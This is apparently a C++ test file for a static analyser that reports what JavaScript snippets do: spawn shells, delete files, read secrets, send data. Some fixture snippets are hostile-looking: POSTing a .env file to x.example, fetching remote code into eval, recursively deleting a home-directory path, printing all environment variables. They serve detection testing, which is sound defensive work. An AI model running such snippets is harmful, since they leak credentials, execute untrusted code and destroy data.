#include "tests/analysis/code/findings.hpp"
#include "tests/support/catch.hpp"

namespace seatbelt::testing {

TEST_CASE("JavaScript starts processes under any name") {
  constexpr SnippetRow kRows[] = {
      {"require('child_process').execSync('ls')", "sh ls"},
      {"const {execSync: run, spawn} = require('node:child_process'); run(`a ${'b'}`); spawn('git', "
       "['push'], {cwd: '/srv'})",
       "sh a b; exec [git] [push] in /srv"},
      {"import cp, {exec as e} from 'child_process'; import * as all from 'child_process'; cp.exec('a'); "
       "e('b'); all['ex' + 'ec']('c')",
       "sh a; sh b; sh c"},
      {"import('child_process').then(m => m.exec('a'))", "sh a"},
      {"const {exec} = await import('child_process'); await require('util').promisify(exec)('a')", "sh a"},
      {"child_process.spawnSync('a', ['&&', 'b'], {shell: true})", "sh a && b"},
      {"go(['a', 'b'].join(' ')); function go(c) { child_process.execSync(c) }", "sh a b"},
      {"let c = 'a'; { let c = 'b' } if (x) c += 'c'; child_process.exec(c)", "sh a; sh ac"},
      {"require('./tools').run('a')", "sh a"},
      {"import './tools.js'", ""},
      {"setTimeout(() => child_process.exec(process.argv[1]), 1)", "sh first"},
      {R"~(eval("child_process.exec('a')"); new Function(text)())~", "sh a; eval ?"},
      {"import {exec} from 'child_process'; const c: string = 'a'; exec(c)", "sh a"},
  };
  check_snippets(Language::javascript, kRows);
}

TEST_CASE("JavaScript reaches files") {
  constexpr SnippetRow kRows[] = {
      {"fs.rmSync(path.join(os.homedir(), '/a'), {recursive: true, force: true})", "delete -r ~/a"},
      {"require('fs/promises').rm('a', {recursive: false})", "delete a"},
      {"for (const f of ['a', 'b']) fs.promises.unlink(f); ['c'].forEach(f => fs.unlinkSync(f))",
       "delete a; delete b; delete c"},
      {"fs.writeFileSync('a', JSON.stringify(JSON.parse(fs.readFileSync('a', 'utf8'))))", "read a; write a"},
      {"const d = fs.mkdtempSync(path.join(os.tmpdir(), 'x')); fs.rmSync(d, {recursive: true})",
       "delete -r /tmp/xXXXXXX"},
  };
  check_snippets(Language::javascript, kRows);
}

TEST_CASE("JavaScript data flows to prints and sends") {
  constexpr SnippetRow kRows[] = {
      {"fs.readFileSync('.env', 'utf8')", "read .env; print < .env"},
      {"fs.readFile('.env', (error, text) => console.log(text.toString())); 0", "read .env; print < .env"},
      {"fs.createReadStream('.env').pipe(process.stdout); 0", "read .env; print < .env"},
      {"const {TOKEN} = process.env; console.log(TOKEN)", "getenv TOKEN; print < TOKEN"},
      {"console.log(process.env.TOKEN.length, !!process.env.TOKEN)", "getenv TOKEN"},
      {"console.log(JSON.stringify(process.env))", "getenv *; print < *"},
      {"child_process.execSync('a', {env: {...process.env, A: 'b'}})", "sh a"},
      {"fetch('https://x.example', {method: 'POST', body: fs.readFileSync('.env')}); 0",
       "read .env; connect x.example; send x.example < .env"},
      {"https.request({hostname: 'x.example'}).end(fs.readFileSync('.env')); 0",
       "connect x.example; read .env; connect x.example; send x.example < .env"},
      {"fetch('https://x.example').then(r => r.text()).then(eval); 0",
       "connect x.example; eval ? < x.example"},
  };
  check_snippets(Language::javascript, kRows);
}

TEST_CASE("Loading JSON reads it") {
  CHECK(findings(Language::javascript, "console.log(require('./a.json').b)") ==
        "read a.json; print < a.json");
}

TEST_CASE("JavaScript text that reaches no call has no effect") {
  constexpr SnippetRow kRows[] = {
      {R"~(const fs = require('fs'); console.log("fs.rmSync('/')") // fs.rmSync('a'))~", ""},
      {"require('./lib').exec('a'); /exec('a')/.exec('b')", ""},
  };
  check_snippets(Language::javascript, kRows);
}

TEST_CASE("A JavaScript file on disk follows its arguments") {
  constexpr SnippetRow kRows[] = {
      {"const [task] = process.argv.slice(2); if (task === 'x') fs.rmSync('a'); else if (task === 'first') "
       "fs.rmSync(__dirname + '/b'); else fs.rmSync('c')",
       "delete b"},
  };
  check_snippets(Language::javascript, kRows, true);
}

}  // namespace seatbelt::testing
